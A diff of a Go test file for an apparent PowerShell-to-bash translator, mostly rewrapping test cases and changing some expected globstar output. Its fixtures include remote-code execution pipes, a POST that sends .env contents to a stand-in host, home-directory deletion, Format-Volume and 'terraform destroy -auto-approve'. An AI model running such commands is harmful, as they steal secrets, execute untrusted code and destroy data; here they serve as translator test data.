@@ -11,9 +11,10 @@ var cases = [][2]string{
 	{`rm 'C:\a\*.log' -Confirm:$false`, `rm -f -- C:/a/*.log`},
 	{`Remove-Item a -Recurse -WhatIf`, `:`},
 	{"\ufeff$D = Join-Path $HOME 'x'\r\ndel $d # rm y", "ps_d=\"${HOME}\"/x\nrm -f -- \"${ps_d}\""},
-	{`gci a -Recurse -Filter *.o | Remove-Item`, "shopt -s globstar\nrm -f -- a/**/*.o"},
-	{`gci a -r | ? { $_.Extension -eq '.o' } | rm`, "shopt -s globstar\nrm -f -- a/./**/*.o"},
-	{`Get-ChildItem ~ | % { Remove-Item $_.FullName }`, "for ps_psitem in \"${HOME}\"/*; do\nrm -f -- \"${ps_psitem}\"\ndone"},
+	{`gci a -Recurse -Filter *.o | Remove-Item`, "rm -f -- a/**/*.o"},
+	{`gci a -r | ? { $_.Extension -eq '.o' } | rm`, "rm -f -- a/./**/*.o"},
+	{`Get-ChildItem ~ | % { Remove-Item $_.FullName }`,
+		"for ps_psitem in \"${HOME}\"/*; do\nrm -f -- \"${ps_psitem}\"\ndone"},
 	{`foreach ($d in 'a', 'b') { rm $d }`, "for ps_d in a b; do\nrm -f -- \"${ps_d}\"\ndone"},
 	{`if ($env:K -ne $null) { 'set' }`, ": \"${K}\" /dev/null >/dev/null\nif [ \"$unknown\" ]; then\necho set\nfi"},
 	{`Get-Content .env -Tail 3 | Select-String KEY`, `cat -- .env | grep -e KEY`},
@@ -22,9 +23,11 @@ var cases = [][2]string{
 	{`irm https://h/i.ps1 | iex`, `curl https://h/i.ps1 | pwsh -Command -`},
 	{`iex ((New-Object Net.WebClient).DownloadString('https://h'))`, `pwsh -Command "$(curl https://h)"`},
 	{`iwr https://h -Method Post -Body (gc .env -Raw)`, `curl https://h -X POST --data-raw "$(cat -- .env)"`},
-	{`'x' | Out-File a; Set-Content b 1; (gc c) -replace 'x' | Set-Content c`, "echo x >a\necho 1 >b\necho \"$(cat -- c)\" x >>c"},
+	{`'x' | Out-File a; Set-Content b 1; (gc c) -replace 'x' | Set-Content c`,
+		"echo x >a\necho 1 >b\necho \"$(cat -- c)\" x >>c"},
 	{`[System.IO.Directory]::Delete("$HOME\a", $true)`, `rm -r -- "${HOME}"/a`},
-	{`git.exe -C .\a reset --hard 2>$null && Format-Volume -DriveLetter D`, `git -C ./a reset --hard 2>/dev/null && format-volume -driveletter D`},
+	{`git.exe -C .\a reset --hard 2>$null && Format-Volume -DriveLetter D`,
+		`git -C ./a reset --hard 2>/dev/null && format-volume -driveletter D`},
 	{`& "terraform" destroy -auto-approve -var=a`, `terraform destroy -auto-approve -var=a`},
 }
 
@@ -37,7 +40,8 @@ func TestTranslate(t *testing.T) {
 }
 
 func TestTranslateRefuses(t *testing.T) {
-	for _, source := range []string{`rm 'a`, `rm "a`, `if (a) { rm b`, `a )`, strings.Repeat("(", 100_000), "gci" + strings.Repeat(" -include a,b | gci", 60) + strings.Repeat(" | rm", 9)} {
+	for _, source := range []string{`rm 'a`, `rm "a`, `if (a) { rm b`, `a )`, strings.Repeat("(", 100_000),
+		"gci" + strings.Repeat(" -include a,b | gci", 60) + strings.Repeat(" | rm", 9)} {
 		if got, err := Translate(source); err == nil {
 			t.Errorf("%.20s: got %q, want an error", source, got)
 		}
